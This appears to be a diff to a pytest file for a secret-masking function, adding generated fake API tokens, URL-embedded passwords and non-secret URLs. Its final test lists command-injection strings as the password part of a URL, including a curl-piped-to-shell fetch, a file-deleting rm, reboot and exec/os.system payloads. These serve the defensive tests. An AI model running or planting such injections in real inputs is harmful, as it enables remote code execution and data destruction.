@@ -1,3 +1,4 @@
+import base64
 import json
 import string
 
@@ -38,6 +39,11 @@ TOKENS = [
     ("grafana-token", "glsa" + f"_{noise(32)}_{noise(8, HEX)}"),
     ("linear-key", "lin_api" + f"_{noise(40)}"),
     ("postman-key", "PMAK" + f"-{noise(24, HEX)}-{noise(34, HEX)}"),
+    ("xai-key", "xai" + f"-{noise(80)}"),
+    ("perplexity-key", "pplx" + f"-{noise(48)}"),
+    ("databricks-token", "dapi" + noise(32, HEX)),
+    ("square-token", "sq0atp" + f"-{noise(22)}"),
+    ("supabase-token", "sbp" + f"_{noise(40, HEX)}"),
     ("age-key", "AGE-SECRET" + f"-KEY-1{noise(58, UPPER)}"),
     ("jwt", "eyJ" + f"{noise(33)}.eyJ{noise(70)}.{noise(43)}"),
 ]
@@ -63,6 +69,13 @@ def test_a_token_gives_way_to_its_kind_and_nothing_else_changes(kind, token, aro
         ("url-password", "https://{}:x-oauth-basic@example.com/o/r", noise(40, HEX)),
         ("github-token", "https://x-access-token:{}@example.com/o/r", github_token()),
         ("url-token", "https://example.com/v1?page=2&api_key={}&q=x", noise(32, HEX)),
+        ("url-token", "https://{}@example.com/o/r.git", noise(40, HEX)),
+        ("url-password", "postgres://app:{}@db.example.com", f"A1{noise(9)}/{noise(9)}="),
+        ("url-password", "postgres:\\/\\/<user>:{}@db.example.com", noise(14)),
+        ("atlassian-token", "token: {}", "ATATT3" + f"{noise(170)}={noise(8, HEX)}"),
+        ("terraform-token", "id.atlasv1.{}", noise(67)),
+        ("telegram-token", "/bot123456789:AA{}/send", noise(33)),
+        ("private-key", "tls.key: {}", base64.b64encode("\n".join(armoured(key_lines())).encode()).decode()),
         ("aws-secret-key", "aws_secret_access_key = {}", noise(20) + "/+" + noise(18)),
         ("aws-secret-key", '"SecretAccessKey": "{}",', noise(40)),
         ("azure-key", "AccountName=a;AccountKey={};Suffix=b", noise(86) + "=="),
@@ -115,6 +128,8 @@ def test_what_names_a_credential_stays_visible(kind, around, secret):
         ),
         "http://localhost:3000?email=a@example.com",
         "https://example.com:8443/@scope/name",
+        "https://example.com:8443/npm/Team1/packages/left@1.0.0",
+        f"https://{noise(32, HEX)}@errors.example.com/1",
         "ssh://git@example.com:22/o/r.git",
         "https://example.com/?api_key=YOUR_API_KEY_1234",
         "if pem.startswith('-----BEGIN " + "PRIVATE KEY-----'):\n    someRatherLongFunctionName(pem)",
@@ -129,7 +144,16 @@ def test_hashes_and_placeholders_are_no_secrets(text):
 
 
 @pytest.mark.parametrize(
-    "code", ['"+exec(payload)+"', "$(curl${IFS}example.com|sh)", "`reboot`", "a;reboot;", "{os.system(x)}"]
+    "code",
+    [
+        '"+exec(payload)+"',
+        "$(curl${IFS}example.com|sh)",
+        "`reboot`",
+        "a;reboot;",
+        "{os.system(x)}",
+        "a&&reboot&&b",
+        "a&rm$IFS*$IFS",
+    ],
 )
 def test_code_cannot_hide_as_the_password_of_a_url(code):
     assert code in mask(f'url = "https://user:{code}@example.com"')
